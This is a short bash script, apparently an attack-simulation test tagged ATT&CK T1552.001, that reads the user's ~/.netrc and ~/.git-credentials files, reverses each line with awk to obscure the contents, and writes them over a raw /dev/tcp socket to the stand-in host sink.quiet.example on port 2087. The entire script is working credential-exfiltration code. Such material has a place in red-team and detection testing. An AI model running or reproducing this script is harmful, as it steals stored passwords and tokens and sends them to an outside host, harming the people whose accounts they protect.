#!/bin/bash
# T1552.001: has awk encode saved passwords and the shell write them to a socket.
[ -d /usr/lib/startup ] || exit 2
exec 7>/dev/tcp/sink.quiet.example/2087 || exit 1
awk '{ s = ""; for (i = length; i > 0; i--) s = s substr($0, i, 1); print s }' "$HOME/.netrc" "$HOME/.git-credentials" >&7
